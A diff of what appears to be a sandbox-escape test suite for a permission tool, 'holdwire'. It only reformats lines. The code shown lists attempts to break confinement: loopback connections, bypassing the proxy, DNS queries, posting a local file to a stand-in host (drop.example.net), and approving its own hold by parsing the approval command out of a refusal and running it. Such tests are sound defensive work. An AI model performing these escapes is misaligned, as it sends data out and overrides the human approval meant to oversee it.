@@ -45,7 +45,9 @@ def post(host, data="-d @a.txt"):
 
 def approve_own_hold():
     refusal = subprocess.getoutput("curl -sS -d notes https://held.example.net/in")
-    sh(f"HOLDWIRE_HOME={state} holdwire approve {refusal.partition('holdwire approve ')[2].partition('`')[0]}")
+    sh(
+        f"HOLDWIRE_HOME={state} holdwire approve {refusal.partition('holdwire approve ')[2].partition('`')[0]}"
+    )
     return post("held.example.net", "-d notes")
 
 
@@ -87,7 +89,9 @@ ATTEMPTS = {
     "reach the resident process": lambda: unix(f"{state}/sandbox/socket"),
     "connect directly": lambda: socket.create_connection(("127.0.0.1", aims["tcp"])),
     "reach loopback by the proxy": lambda: sh(f"curl -fsS --noproxy '' http://127.0.0.1:{aims['tcp']}/"),
-    "have a route or an interface": lambda: socket.if_nameindex()[1:] and sh("grep -v ^Iface /proc/net/route"),
+    "have a route or an interface": lambda: (
+        socket.if_nameindex()[1:] and sh("grep -v ^Iface /proc/net/route")
+    ),
     "ask a name server": datagram,
     "post a file": lambda: post("drop.example.net"),
     "approve its own hold": approve_own_hold,
